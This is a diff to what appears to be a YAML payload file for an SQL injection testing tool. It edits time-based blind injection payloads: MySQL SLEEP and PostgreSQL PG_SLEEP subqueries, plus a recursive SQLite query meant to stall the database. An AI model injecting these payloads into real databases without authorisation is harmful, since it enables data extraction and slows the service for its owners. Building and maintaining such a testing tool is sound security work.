@@ -38,8 +38,8 @@ unions:
 # The delay is in a subquery that refers to no row, which the database evaluates once however many rows the statement
 # reads. It is part of the value, so it runs in any clause, and whether or not a row matches. MySQL's make the value NULL.
 delays:
-  - {name: mysql-number, pattern: 'VALUE-(Select(NULL)FROM(Select(SLEEP(SECONDS)))a)', needs: [number], unread: true, from: standard}
-  - {name: postgres-number, pattern: 'VALUE-(Select(0)FROM PG_SLEEP(SECONDS))', needs: [number], unread: true, from: standard}
+  - {name: mysql-number, pattern: 'VALUE-(Select(NULL)FROM(Select(SLEEP(SECONDS)))a)-0', needs: [number], unread: true, from: standard}
+  - {name: postgres-number, pattern: 'VALUE-(Select(0)FROM PG_SLEEP(SECONDS))-0', needs: [number], unread: true, from: standard}
   - {name: mysql-string, unread: true, from: standard,
      pattern: "VALUE'-(Select(NULL)FROM(Select(SLEEP(SECONDS)))a)-'\"-(Select(NULL)FROM(Select(SLEEP(SECONDS)))a)-\""}
   - {name: postgres-string, pattern: "VALUE'||(Select(PG_SLEEP(SECONDS)::TEXT))||'", unread: true, from: standard}
@@ -51,7 +51,7 @@ delays:
 # SQLite cannot sleep. No other database takes a recursion that is not declared as one.
 efforts:
   - {name: sqlite-number, needs: [number], when: [blind], from: standard,
-     pattern: 'VALUE-(WITH zq(n)AS(Select STEPS Union ALL Select n-1 FROM zq WHERE n)Select 0*MAX(n)FROM zq)'}
+     pattern: 'VALUE-(WITH zq(n)AS(Select STEPS Union ALL Select n-1 FROM zq WHERE n)Select 0*MAX(n)FROM zq)-0'}
   - name: sqlite-string
     pattern: "VALUE'||(WITH zq(n)AS(Select STEPS Union ALL Select n-1 FROM zq WHERE n)Select SUBSTR(MAX(n),0,0)FROM zq)||'\
       \"||(WITH zq(n)AS(Select STEPS Union ALL Select n-1 FROM zq WHERE n)Select SUBSTR(MAX(n),0,0)FROM zq)||\""
